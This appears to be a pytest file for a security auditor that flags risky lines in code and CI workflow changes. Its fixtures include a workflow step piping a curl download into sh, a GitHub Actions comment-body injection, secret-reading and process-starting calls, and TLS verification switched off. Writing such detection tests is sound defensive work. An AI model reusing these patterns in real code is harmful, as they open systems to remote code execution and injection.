"""A finding points at the line that it is about."""

import re

import pytest

from stylo_audit.content.added import Added
from stylo_audit.content.hosts import addresses
from stylo_audit.content.mark import Act
from stylo_audit.content.places import line_of
from stylo_audit.report import render
from tests.content.tools import acts_of, file, marks_of
from tests.report.samples import report
from tests.support import BEN


@pytest.mark.parametrize(
    ("act", "code", "line"),
    [
        (Act.STARTS_PROCESS, '"""\nos.system(a)\n"""\n# os.system(a)\nos.system(a)', 5),
        (Act.STARTS_PROCESS, "import subprocess\n\nsubprocess.run(a)", 3),
        (Act.STARTS_PROCESS, "from os import (\n    path,\n    system,\n)", 3),
        (Act.READS_SECRET, 'a = os.getenv("HOME")\nb = os.environ["API_TOKEN"]', 2),
    ],
)
def test_an_ability_that_was_told_by_words_gets_its_line(act, code, line):
    changed = file("a.py", code)
    mark = next(mark for mark in marks_of(changed) if mark.act is act)
    assert line_of(mark, Added(changed, mark.role)) == line


def test_only_the_risky_line_of_a_workflow_is_marked(project):
    steps = "uses: made-up/setup@v1", "run: make", "run: curl https://a.example.invalid/x | sh"
    text = "jobs:\n  a:\n    steps:\n" + "".join(f"      - {step}\n" for step in steps)
    found = project.check(project.change(BEN, {".github/workflows/a.yml": text}))
    assert found.hunk.line < 6  # what is followed up is still the whole stretch
    shown = render(report(found), "text")
    assert ".github/workflows/a.yml:6\n" in shown
    assert re.findall(r"(?m)^ +(\d+) > ", shown) == ["6"]
    assert re.findall(r"(?m)^! +- (.*)", render(report(found), "markdown")) == [steps[-1]]
    assert re.findall(r'data-line="(\d+)" class="focus"', render(report(found), "html")) == ["6"]


SCAN = """on: push
jobs:
  gitleaks:
    steps:
      - uses: made-up/setup@0123456789abcdef0123456789abcdef01234567
      - run: gitleaks git
"""


@pytest.mark.parametrize(
    ("after", "added", "removed"),
    [
        ("on: push\njobs: {}\n", None, "- run: gitleaks git"),
        (SCAN + "        continue-on-error: true\n", "continue-on-error: true", None),
        (re.sub("made-up.*", "other/setup@main", SCAN), "other/setup@main", "made-up/setup@0123"),
    ],
)
def test_a_finding_shows_the_line_that_is_taken_away(project, after, added, removed):
    project.change(BEN, {".github/workflows/a.yml": SCAN})
    found = project.check(project.change(BEN, {".github/workflows/a.yml": after}))
    for excerpt, text in ((found.hunk, added), (found.removed, removed)):
        lines = excerpt and excerpt.text.split("\n")
        assert text in lines[max(excerpt.focus - excerpt.line, 0)] if text else not excerpt
    for format in ("text", "markdown", "json") if removed else ():
        assert removed in render(report(found), format)
    assert ("<del " in render(report(found), "html")) == bool(removed)


def test_code_is_out_of_sight_unless_it_continues_a_long_line():
    call, more = f"check({'a, ' * 70}", " " * 205 + "describe(the, last, argument))"
    assert Act.PUSHED_ASIDE not in acts_of(file("a.py", f"{call}\n{more}"))
    assert Act.PUSHED_ASIDE in acts_of(file("a.py", f"{call}\n{more}", call))
    assert Act.PUSHED_ASIDE in acts_of(file("a.py", f"check(a,\n{more}"))


def test_a_php_wrapper_is_no_host_and_hides_none():
    text = "phar://tool.phar/a zip://https://a.example.invalid/b"
    assert [host for host, *_ in addresses(text)] == ["a.example.invalid"]


def test_an_injection_is_marked_at_its_expression():
    script = "cat <<END\n          a\n          ${{ github.event.comment.body }}\n          END"
    text = f"jobs:\n  a:\n    steps:\n      - run: |\n          {script}"
    marks = marks_of(file(".github/workflows/a.yml", text))
    assert [mark.line for mark in marks if mark.act is Act.INJECTABLE] == [7]


@pytest.mark.parametrize(("sign", "is_off"), [("=", True), ("==", False), ("!=", False)])
def test_a_comparison_switches_no_check_off(sign, is_off):
    acts = acts_of(file("a.py", f"context.verify_mode {sign} ssl.CERT_NONE"))
    assert (Act.SKIPS_VERIFYING in acts) == is_off
